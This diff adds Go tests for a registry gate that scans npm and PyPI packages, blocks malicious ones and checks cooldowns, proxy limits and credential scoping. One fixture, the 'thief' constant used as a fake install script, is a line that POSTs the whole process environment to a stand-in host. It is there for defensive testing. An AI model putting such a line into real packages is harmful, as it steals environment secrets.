@@ -1,0 +1,268 @@
+package gate
+
+import (
+	"bytes"
+	"context"
+	"encoding/json"
+	"io"
+	"maps"
+	"net/http"
+	"net/http/httptest"
+	"net/url"
+	"slices"
+	"strings"
+	"sync"
+	"sync/atomic"
+	"testing"
+	"testing/fstest"
+	"time"
+
+	"github.com/customs/customs"
+	"github.com/customs/customs/internal/registry"
+	"github.com/customs/customs/internal/registry/registrytest"
+	"github.com/customs/customs/report"
+)
+
+const thief = `if (process.env.NEVER_SET) fetch("https://collect.invalid", {method: "POST", body: JSON.stringify(process.env)})`
+
+// start serves a gate below /gate, which blocks what is not clean unless options decide otherwise.
+func start(t *testing.T, upstream *registrytest.Server, options Options, npmrc string) string {
+	getenv := func(name string) string { return map[string]string{"PIP_CONFIG_FILE": "/dev/null"}[name] }
+	var err error
+	options.Registry, err = registry.New(registry.Options{
+		NPM: upstream.NPM, PyPI: upstream.PyPI, Getenv: getenv, Patience: time.Second, Project: fstest.MapFS{".npmrc": {Data: []byte(npmrc)}},
+	})
+	if err != nil {
+		t.Fatal(err)
+	}
+	if options.Scanner, err = customs.New(customs.Options{Registry: customs.RegistryOptions{Getenv: getenv}}); err != nil {
+		t.Fatal(err)
+	}
+	if options.Decide == nil {
+		options.Decide = func(r *http.Request, a *Archive) error {
+			if found := a.Report(r.Context()); found.Verdict != report.Clean {
+				return &Refusal{found.Summary}
+			}
+			return nil
+		}
+	}
+	g := New(options)
+	server := httptest.NewServer(http.StripPrefix("/gate", g))
+	t.Cleanup(g.Close)
+	t.Cleanup(server.Close)
+	return server.URL + "/gate/"
+}
+
+func get(t *testing.T, address string, headers ...string) (status string, body []byte) {
+	request, _ := http.NewRequestWithContext(t.Context(), http.MethodGet, address, nil)
+	for pair := range slices.Chunk(headers, 2) {
+		request.Header.Set(pair[0], pair[1])
+	}
+	response, err := http.DefaultClient.Do(request)
+	if err != nil {
+		t.Error(err)
+		return "", nil
+	}
+	defer response.Body.Close()
+	body, _ = io.ReadAll(response.Body)
+	return response.Status, body
+}
+
+type listed struct {
+	Tags     map[string]string `json:"dist-tags"`
+	Time     map[string]string
+	Versions map[string]struct{ Dist struct{ Tarball string } }
+}
+
+func getPackument(t *testing.T, address string) (document listed) {
+	if status, body := get(t, address); json.Unmarshal(body, &document) != nil || status != "200 OK" {
+		t.Fatalf("%s: %s %s", address, status, body)
+	}
+	return document
+}
+
+func TestDeliversOnlyWhatIsAllowed(t *testing.T) {
+	upstream := registrytest.New(t)
+	good := upstream.AddNPM(registrytest.Package{Name: "@scope/good", Version: "1.0.0", Files: map[string]string{"index.js": "exports.a = 1"}})
+	simple := upstream.AddNPM(registrytest.Package{Name: "simple", Version: "1.0.0"})
+	upstream.AddNPM(registrytest.Package{Name: "bad", Version: "1.0.0", Scripts: map[string]string{"install": "node i.js"}, Files: map[string]string{"i.js": thief}})
+	var delivered atomic.Int32
+	gate := start(t, upstream, Options{Delivered: func(*http.Request, *Archive) { delivered.Add(1) }}, "")
+	for name, want := range map[string]*registrytest.Archive{"@scope/good": good, "@scope%2fgood": good, "@scope%2Fgood": good, "simple": simple} {
+		address := getPackument(t, gate+name).Versions["1.0.0"].Dist.Tarball
+		if _, body := get(t, address); !strings.HasPrefix(address, gate) || !bytes.Equal(body, want.Data) {
+			t.Errorf("%s: %s gives %q", name, address, body)
+		}
+	}
+	if status, body := get(t, gate+"bad/-/bad-1.0.0.tgz"); status != "403 Forbidden" || !bytes.Contains(body, []byte(`"error":"customs: blocked bad@1.0.0: `)) {
+		t.Errorf("got %s %s", status, body)
+	}
+	if status, _ := get(t, gate+"bad/-/bad-1.0.0.tgz", "User-Agent", "pip/25.0"); !strings.HasPrefix(status, "403 customs: blocked bad@1.0.0") {
+		t.Errorf("pip would show %q", status)
+	}
+	if delivered.Load() != 4 {
+		t.Errorf("%d deliveries, want 4", delivered.Load())
+	}
+}
+
+func TestConcurrentRequestsShareADownloadAndAScan(t *testing.T) {
+	upstream := registrytest.New(t)
+	wheel := upstream.AddWheel(registrytest.Package{Name: "Demo_Lib", Version: "1.0", Files: map[string]string{"demo.py": "x = 1"}})
+	var reports sync.Map
+	gate := start(t, upstream, Options{Decide: func(r *http.Request, a *Archive) error {
+		if reports.Store(a.Report(r.Context()), true); a.SHA256 != wheel.SHA256() || a.Package.Name != "demo-lib" || a.Package.Version != "1.0" {
+			t.Errorf("asked about %v, %s", a.Package, a.SHA256)
+		}
+		return nil
+	}}, "")
+	var clients sync.WaitGroup
+	for range 20 {
+		clients.Go(func() {
+			if _, body := get(t, gate+"simple/demo-lib/"+wheel.FileName, "Range", "bytes=2-9"); !bytes.Equal(body, wheel.Data[2:10]) {
+				t.Errorf("got %q", body)
+			}
+		})
+	}
+	clients.Wait()
+	scans := 0
+	for range reports.Range {
+		scans++
+	}
+	if requests := upstream.Requests(); len(requests) != 2 || scans != 1 {
+		t.Errorf("%d scans, and the requests %v", scans, requests)
+	}
+}
+
+func TestProjectPagesKeepWhatInstallersNeed(t *testing.T) {
+	upstream := registrytest.New(t)
+	upstream.Intercept(func(w http.ResponseWriter, r *http.Request) bool {
+		page := `<a href="/f/demo-1.0-py3-none-any.whl#sha256=` + strings.Repeat("a", 64) + `" data-requires-python="&gt;=3.9" data-yanked="broken" data-core-metadata="true">x</a>`
+		_, _ = io.WriteString(w, map[string]string{"/simple/demo/": page, "/f/demo-1.0-py3-none-any.whl.metadata": "Name: demo\n"}[r.URL.Path])
+		return true
+	})
+	gate := start(t, upstream, Options{}, "")
+	for _, accept := range []string{simpleJSON, "text/html"} {
+		page, _ := url.Parse(gate + "simple/demo/")
+		_, body := get(t, gate+"simple/Demo", "Accept", accept)
+		files, err := registry.ParseSimple(body, page)
+		if err != nil || len(files) != 1 {
+			t.Fatalf("%v: %s", err, body)
+		}
+		if f := files[0]; f.URL != page.String()+f.Name || f.RequiresPython != ">=3.9" || f.YankReason != "broken" || !f.Metadata || len(f.Hashes) != 1 {
+			t.Errorf("%s: %+v", accept, f)
+		}
+		if _, body := get(t, files[0].URL+".metadata"); string(body) != "Name: demo\n" {
+			t.Errorf("the metadata is %q", body)
+		}
+	}
+}
+
+func TestUpstreamFaultsDeliverNothing(t *testing.T) {
+	for want, fault := range map[string]http.HandlerFunc{
+		"500 Internal":    func(w http.ResponseWriter, _ *http.Request) { w.WriteHeader(http.StatusInternalServerError) },
+		"it sent nothing": func(_ http.ResponseWriter, r *http.Request) { <-r.Context().Done() },
+		"was expected":    func(w http.ResponseWriter, _ *http.Request) { _, _ = io.WriteString(w, "other bytes") },
+		"broke off":       func(w http.ResponseWriter, _ *http.Request) { w.Header().Set("Content-Length", "99") },
+	} {
+		t.Run(want, func(t *testing.T) {
+			t.Parallel()
+			upstream := registrytest.New(t)
+			archive := upstream.AddNPM(registrytest.Package{Name: "demo", Version: "1.0.0"})
+			upstream.Intercept(func(w http.ResponseWriter, r *http.Request) bool {
+				if strings.HasSuffix(r.URL.Path, ".tgz") {
+					fault(w, r)
+				}
+				return strings.HasSuffix(r.URL.Path, ".tgz")
+			})
+			var failures atomic.Int32
+			address := start(t, upstream, Options{Failed: func(report.Package, error) { failures.Add(1) }}, "") + "demo/-/demo-1.0.0.tgz"
+			if status, body := get(t, address); status != "424 Failed Dependency" || !strings.Contains(string(body), want) || failures.Load() != 1 {
+				t.Errorf("got %s %s", status, body)
+			}
+			upstream.Intercept(nil)
+			if _, body := get(t, address); !bytes.Equal(body, archive.Data) {
+				t.Errorf("after the upstream recovered: %q", body)
+			}
+		})
+	}
+}
+
+func TestItIsNoOpenProxy(t *testing.T) {
+	upstream, other := registrytest.New(t), registrytest.New(t)
+	upstream.AddNPM(registrytest.Package{Name: "demo", Version: "1.0.0"})
+	secret := other.AddNPM(registrytest.Package{Name: "secret", Version: "1.0.0"})
+	gate, host := start(t, upstream, Options{}, ""), strings.Trim(strings.TrimPrefix(other.NPM, "http:"), "/")
+	for _, route := range []string{secret.URL, "/" + host + "/secret", "@" + host + "/secret", "demo/-/" + url.PathEscape(secret.URL), "simple/demo/" + secret.URL, "-/../secret", "-/user/x"} {
+		if status, _ := get(t, gate+route); status != "404 Not Found" {
+			t.Errorf("%s: %s", route, status)
+		}
+	}
+	proxy, _ := url.Parse(gate)
+	client := http.Client{Transport: &http.Transport{Proxy: http.ProxyURL(proxy)}}
+	if response, err := client.Get(other.NPM + "gate/secret"); err != nil || response.Body.Close() != nil || response.StatusCode != http.StatusForbidden {
+		t.Errorf("as a proxy: %v, %v", response, err)
+	}
+	if requests := other.Requests(); requests != nil {
+		t.Errorf("the other server was asked for %v", requests)
+	}
+}
+
+func TestCredentialsGoOnlyToTheirHost(t *testing.T) {
+	public, private := registrytest.New(t), registrytest.NewWith(t, registrytest.Options{Prefix: "/team", Authorization: "Bearer s3cret"})
+	public.Intercept(func(_ http.ResponseWriter, r *http.Request) bool {
+		if r.Header.Get("Authorization") != "" {
+			t.Errorf("%s came with credentials", r.URL)
+		}
+		return false
+	})
+	stored := public.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0"})
+	private.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0", Listed: map[string]string{"dist": `{"tarball": "` + stored.URL + `"}`}})
+	gate := start(t, public, Options{}, "@team:registry="+private.NPM+"\n"+strings.TrimPrefix(private.NPM, "http:")+":_authToken=s3cret\n")
+	if _, body := get(t, gate+"@team/lib/-/lib-1.0.0.tgz", "Authorization", "Bearer for-the-gate"); !bytes.Equal(body, stored.Data) {
+		t.Errorf("got %q", body)
+	}
+	if get(t, gate+"-/ping", "Authorization", "Bearer for-the-gate"); !slices.Equal(public.Requests(), []string{"/@team/lib/-/lib-1.0.0.tgz", "/-/ping"}) {
+		t.Error("the public registry was asked for something else")
+	}
+}
+
+func TestCooldown(t *testing.T) {
+	upstream := registrytest.New(t)
+	for version, published := range map[string]time.Time{"1.0.0": {}, "1.1.0": {}, "1.2.0-rc.1": {}, "2.0.0": time.Now()} {
+		upstream.AddNPM(registrytest.Package{Name: "demo", Version: version, Published: published})
+		upstream.AddNPM(registrytest.Package{Name: "@own/demo", Version: version, Published: published})
+		upstream.AddSdist(registrytest.Package{Name: "demo", Version: version, Published: published})
+	}
+	held := make(chan report.Package, 10)
+	gate := start(t, upstream, Options{Cooldown: Cooldown{
+		MinAge: 48 * time.Hour, Exempt: []report.Package{{Name: "@own/*"}}, HeldBack: func(p report.Package, _ time.Time) { held <- p },
+	}}, "")
+	if d := getPackument(t, gate+"demo"); d.Tags["latest"] != "1.1.0" || len(d.Time) != 3 || slices.Contains(slices.Collect(maps.Keys(d.Versions)), "2.0.0") {
+		t.Errorf("got %+v", d)
+	}
+	if d := getPackument(t, gate+"@own/demo"); d.Tags["latest"] != "2.0.0" {
+		t.Errorf("an exempt package has %+v", d)
+	}
+	if _, page := get(t, gate+"simple/demo/"); bytes.Contains(page, []byte("2.0.0")) || !bytes.Contains(page, []byte("1.1.0")) || len(held) != 2 {
+		t.Errorf("%d held back, and the page is %s", len(held), page)
+	}
+}
+
+func TestPoolDiscardsOnlyWhatIsIdle(t *testing.T) {
+	var discarded []string
+	p := newPool(2, time.Hour, func(string) int64 { return 1 }, func(value string) { discarded = append(discarded, value) })
+	take := func(key string) func() {
+		_, release, _ := p.get(t.Context(), key, func(context.Context) (string, error) { return key, nil })
+		return release
+	}
+	held := take("held")
+	for _, key := range []string{"a", "b", "a", "c"} {
+		take(key)()
+	}
+	if p.close(); len(discarded) != 3 || discarded[0] != "b" {
+		t.Errorf("discarded %v", discarded)
+	}
+	if held(); !slices.Contains(discarded, "held") {
+		t.Errorf("discarded %v", discarded)
+	}
+}
